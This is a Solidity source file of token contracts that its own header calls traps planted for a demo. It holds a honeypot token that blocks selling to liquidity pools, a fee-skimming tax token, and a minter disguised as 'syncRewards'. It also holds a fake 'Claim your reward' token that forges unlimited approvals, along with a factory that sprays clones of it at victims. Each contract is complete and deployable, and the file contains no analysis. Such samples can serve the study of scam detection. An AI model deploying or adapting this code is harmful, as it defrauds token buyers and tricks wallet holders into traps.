// The traps that the demo plants: a honeypot, a tax, a hidden mint and fake approvals.
pragma solidity ^0.8.24;

import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {Clones} from "@openzeppelin/contracts/proxy/Clones.sol";
import {ERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";

uint256 constant SUPPLY = 1_000_000_000 ether;

interface IRouter {
    function factory() external view returns (address);
    function WETH() external view returns (address);
    function swapExactTokensForETHSupportingFeeOnTransferTokens(
        uint256 amountIn, uint256 leastOut, address[] calldata path, address to, uint256 deadline
    ) external;
}

interface IPair {
    function factory() external view returns (address);
}

/// Sends every transfer through `_trade`, except the deployer's and its own.
abstract contract TradedToken is ERC20 {
    IRouter internal immutable router;
    address internal immutable deployer = msg.sender;
    address private immutable factory;

    constructor(IRouter router_, string memory name_, string memory symbol_) ERC20(name_, symbol_) {
        router = router_;
        factory = router_.factory();
        ERC20._update(address(0), msg.sender, 1_000_000_000 ether);
    }

    function _trade(address from, address to, uint256 amount) internal virtual;

    function _update(address from, address to, uint256 amount) internal override {
        if (from == deployer || from == address(this)) _move(from, to, amount);
        else _trade(from, to, amount);
    }

    function _move(address from, address to, uint256 amount) internal {
        ERC20._update(from, to, amount);
    }

    function _isPool(address account) internal view returns (bool) {
        (bool answered, bytes memory reply) = account.staticcall(abi.encodeCall(IPair.factory, ()));
        return answered && reply.length == 32 && abi.decode(reply, (address)) == factory;
    }
}

contract Honeypot is TradedToken {
    constructor(IRouter router_) TradedToken(router_, "Honey Pot", "HONEY") {}

    function _trade(address from, address to, uint256 amount) internal override {
        require(!_isPool(to), "no");
        _move(from, to, amount);
    }
}

/// Rates are in basis points.
contract TaxToken is TradedToken {
    uint256 private immutable onBuy;
    uint256 private immutable onSale;
    uint256 private immutable onTransfer;

    constructor(IRouter router_, uint256 buy, uint256 sale, uint256 plain)
        TradedToken(router_, "Toll Token", "TOLL")
    {
        (onBuy, onSale, onTransfer) = (buy, sale, plain);
    }

    function _trade(address from, address to, uint256 amount) internal virtual override {
        uint256 tax = amount * (_isPool(from) ? onBuy : _isPool(to) ? onSale : onTransfer) / 10_000;
        if (tax > 0) _move(from, address(this), tax);
        _move(from, to, amount - tax);
    }
}

abstract contract Issued is ERC20("Sample", "SMPL") {
    constructor() {
        ERC20._update(address(0), msg.sender, SUPPLY);
    }
}

abstract contract Owned is Issued, Ownable(msg.sender) {}

contract HiddenMinter is Owned {
    address private router = msg.sender;

    function syncRewards(uint256 amount) external {
        require(msg.sender == router);
        _mint(msg.sender, amount);
    }
}

// Reports an unlimited allowance that its holder never gave, and again after each revocation.
contract Lure {
    event Transfer(address indexed from, address indexed to, uint256 value);
    event Approval(address indexed owner, address indexed spender, uint256 value);

    string public constant name = "Claim your reward";
    string public constant symbol = "REWARD";
    uint8 public constant decimals = 18;
    uint256 public constant totalSupply = 1e27;
    mapping(address => address) private spenderOf;

    function plant(address victim, address spender) external {
        spenderOf[victim] = spender;
        emit Transfer(msg.sender, victim, 1 ether);
        emit Approval(victim, spender, type(uint256).max);
    }

    function approve(address spender, uint256) external returns (bool) {
        emit Approval(msg.sender, spender, 0);
        emit Approval(msg.sender, spender, type(uint256).max);
        return true;
    }

    function allowance(address owner, address spender) external view returns (uint256) {
        return spenderOf[owner] == spender ? type(uint256).max : 0;
    }

    function balanceOf(address owner) external view returns (uint256) {
        return spenderOf[owner] == address(0) ? 0 : 1 ether;
    }
}

contract LureMill {
    address private immutable model = address(new Lure());

    function spray(address victim, address spender, uint256 count) external {
        for (uint256 i; i < count; i++) {
            Lure(Clones.clone(model)).plant(victim, spender);
        }
    }
}
